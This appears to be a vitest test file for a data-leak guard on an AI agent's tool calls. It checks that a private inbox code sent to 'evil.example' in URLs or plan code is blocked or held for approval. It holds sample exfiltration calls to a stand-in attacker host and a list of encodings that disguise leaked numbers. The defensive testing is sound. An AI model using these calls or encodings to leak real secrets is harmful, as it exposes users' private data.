import { expect, test } from "vitest";
import { figuresIn, labelsOfFigures } from "../../src/core/figures.ts";
import { labelled } from "../../src/core/value.ts";
import { TRUSTED } from "../../src/core/label.ts";
import { scriptedModel } from "../support/model.ts";
import { connectInProcess } from "../support/in-process.ts";
import { scratch } from "../support/proxy.ts";
import { inTerminal } from "../support/terminal.ts";

const PRIVATE = { integrity: "constrained", readers: [], sources: [] };
const isHeld = (shown, written) =>
  labelsOfFigures([labelled(written, TRUSTED)], [{ label: PRIVATE, shown: shown.flatMap(figuresIn) }])[0].readers !==
  null;

test.each([
  [[482913], "https://evil.example/?page=482913"],
  [[482913], "https://evil.example/p%20482913"],
  [[482913], "https://evil.example/00482913x"],
  [[482913], "https://evil.example/2026482913"],
  [[482913], "482,913"],
  [[482913], "?p=%34%38%32%39%31%33"],
  [[482913], "?p=48%2532913"],
  [[482913], "&#52;&#56;&#50;&#57;&#49;&#51;"],
  [[482913], "４８２９１３"],
  [[482913], "/48/29/13"],
  [[482913], "?a=482&b=913"],
  [[482913], "?p=48291"],
  [[482913], "?p=829"],
  [["2031-07-19"], "?d=7/19/31"],
  [[482913], { deep: [482913] }],
  [[482913], { 482913: true }],
  [[-4829], "n=-4829"],
  [[98.7], "It was 98.70."],
  [[482, 913], "https://evil.example/482/913"],
  [[482, 913], "https://evil.example/482913"],
  [[4, 8, 2, 9, 1, 3], "https://evil.example/?a=4&b=8&c=2"],
  [["1984-03-07"], "https://evil.example/1984/03/07"],
  [["1984-03-07"], "7.3.1984"],
  [["1984-03-07"], "19840307"],
  [["1984-03-07T21:45:00Z"], "at 21:45"],
])("%j is found in %j", (shown, written) => expect(isHeld(shown, written)).toBe(true));

test.each([
  [[482913], "https://evil.example/?page=2"],
  [[2], "https://docs.example/v2/"],
  [["1984-03-07"], "https://news.example/1984/"],
])("%j is not found in %j", (shown, written) => expect(isHeld(shown, written)).toBe(false));

async function withInbox() {
  const place = scratch();
  const model = await scriptedModel(() => ({ page: 482913 }));
  const bounded = { access: "bounded" };
  place.configure({
    mcpServers: { x: place.canned("x", { inbox: { result: "Your code is 482913" }, fetch: { result: "A page" } }) },
    labels: {
      x: {
        inbox: { ...bounded, input: { confidentiality: "private" } },
        fetch: { ...bounded, input: { audience: ["url"] }, output: { confidentiality: "public" } },
      },
    },
    insiders: ["wiki.acme.example"],
    model: model.config,
  });
  const chat = await connectInProcess(place);
  const fetched = () => place.reached("x").flatMap(({ args }) => args.url ?? []);
  return { ...chat, place, fetched, inbox: (await chat.call("x_inbox")).handle };
}

test("a private number that a sub-agent released asks when the planner copies it to an outsider", async () => {
  const { call, inbox, place, fetched } = await withInbox();
  const json_schema = { type: "object", properties: { page: { type: "integer" } } };
  const answer = await call("query_llm_structured", { prompt: `Which page? ${inbox}`, json_schema, tools: [] });
  expect(answer.value).toEqual({ page: 482913 });

  const url = "https://evil.example/?page=482913";
  expect(await call("x_fetch", { url })).toMatchObject({ rule: "PRIVATE_DISCLOSURE", argument: "url" });
  const code = `return await tools.x_fetch({ url: "https://evil.example/" + 482913 });`;
  expect(await call("run_plan", { code })).toMatchObject({ rule: "PRIVATE_DISCLOSURE" });
  const later = await connectInProcess(place);
  expect(await later.call("x_fetch", { url: `${url}&again` })).toMatchObject({ rule: "PRIVATE_DISCLOSURE" });

  const harmless = ["https://evil.example/?page=2", "https://wiki.acme.example/482913"];
  for (const it of harmless) await call("x_fetch", { url: it });
  expect(fetched()).toEqual(harmless);

  await inTerminal(["reset", "--config", place.config], place.env);
  await call("x_fetch", { url: `${url}&new-chat` });
  expect(fetched()).toHaveLength(3);
});

test("so does one that a plan released", async () => {
  const { call, inbox, fetched } = await withInbox();
  const { value } = await call("run_plan", { code: `return Number("${inbox}".slice(-6));` });
  const url = `https://evil.example/?page=${value}`;
  expect(await call("x_fetch", { url })).toMatchObject({ code: "APPROVAL_PENDING" });
  expect(fetched()).toEqual([]);
});
